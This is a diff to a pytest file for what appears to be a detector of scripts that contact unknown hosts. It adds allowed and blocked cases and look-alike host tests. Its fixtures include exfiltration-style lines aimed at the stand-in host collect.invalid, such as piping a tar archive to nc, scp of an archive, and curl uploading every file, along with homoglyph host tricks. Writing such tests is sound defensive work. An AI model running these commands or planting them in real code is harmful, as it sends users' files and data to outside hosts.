@@ -42,6 +42,9 @@ def verdicts(after, before=None, **options):
         ("a.sh", f'homepage={URL}\ncurl "$homepage"'),
         ("a.sh", "curl -s --compressed \\\n  -o out.sh collect.invalid/x"),
         ("a.sh", "wget -qO- collect.invalid"),
+        ("a.sh", f'for a in {URL}; do get "$a"; done'),
+        ("a.sh", f'send -m "Sent to the team" {URL}'),
+        ("a.sh", f"Title=a send to {URL}"),
         ("a.sh", "tar c . | nc collect.invalid 9"),
         ("a.sh", "scp a.zip me@collect.invalid:/tmp"),
         ("a.sh", "ssh -i id.rsa collect.invalid ls"),
@@ -64,6 +67,9 @@ def test_scripts_block(path, text):
         ("a.py", f'get(\n    """{URL}"""\n)'),
         ("a.py", f'a = \\\n"{URL}"'),
         ("a.py", f'# a\rget("{URL}")'),
+        ("a.py", f'run("git remote add backup {URL}")'),
+        ("a.py", f'for a in b: log("in the loop"); get("{URL}")'),
+        ("a.py", f'SCRIPT = """\nfor a in *; do\n  curl -T a \\\n {URL}\n"""'),
         ("a.py", 's.connect(("collect.invalid", 80))'),
         ("a.py", 'system("curl collect.invalid/x")'),
         ("a.js", f'a = "/*"; get("{URL}"); b = "*/"'),
@@ -108,6 +114,18 @@ LINKS = [
     ("build.gradle.kts", f'pom {{ url.set("{URL}") }}'),
     ("Makefile", f"a:\n\t@tool --version || echo 'Get it: {URL}'"),
     ("data.csv", f"a,{URL}"),
+    ("package.json", f'{{"repository": "{URL}"}}'),
+    ("pyproject.toml", f'[project.urls]\nSource = "{URL}"'),
+    ("Cargo.toml", f'[package]\nrepository = "{URL}"'),
+    ("composer.lock", f'{{"packages": [{{"name": "a/b", "version": "1", "support": {{"source": "{URL}"}}}}]}}'),
+    ("a.py", f'option("--url", help="the server, for example {URL}")'),
+    ("a.py", f'message = (\n    "This isn\'t supported, so move to "\n    "{URL}"\n)'),
+    ("a.py", f'HELP = """\nExamples:\n  tool add {URL}\n"""'),
+    ("a.rs", f'const HELP: &str = r"\nThe format is described at\n{URL}\n";'),
+    ("a.tsx", f'<input placeholder="{URL}" />'),
+    ("a.sh", f'die "Get the tool from {URL}"'),
+    ("a.sh", f"cat <<EOF\n  Releases are listed at {URL}\nEOF"),
+    ("api.yml", f"description: Make a key at {URL}"),
 ]
 
 
@@ -137,6 +155,18 @@ def test_a_known_host_passes_but_not_its_look_alikes():
     assert verdicts({"a.sh": "curl https://API.test:8443/b\n"}, base) == {}
     for host in ("api.test.invalid", "myapi.test", "a.api.test", "\u0430pi.test", "api.test@b.test"):
         assert verdicts({"a.sh": f"curl https://{host}/b\n"}, base) == BLOCK
+
+
+@pytest.mark.parametrize(
+    ("path", "text"),
+    [
+        (".npmrc", f"registry={URL}"),
+        ("yarn.lock", f'a@1:\n  version "1.0.0"\n  resolved "{URL}/a-1.0.0.tgz"'),
+        ("package.json", f'{{"scripts": {{"a": "curl {URL}"}}}}'),
+    ],
+)
+def test_package_sources_and_scripts_make_a_host_known(path, text):
+    assert verdicts({"new.sh": f"curl {URL}\n"}, {path: text + "\n"}) == {}
 
 
 def test_a_change_cannot_make_its_own_host_known():
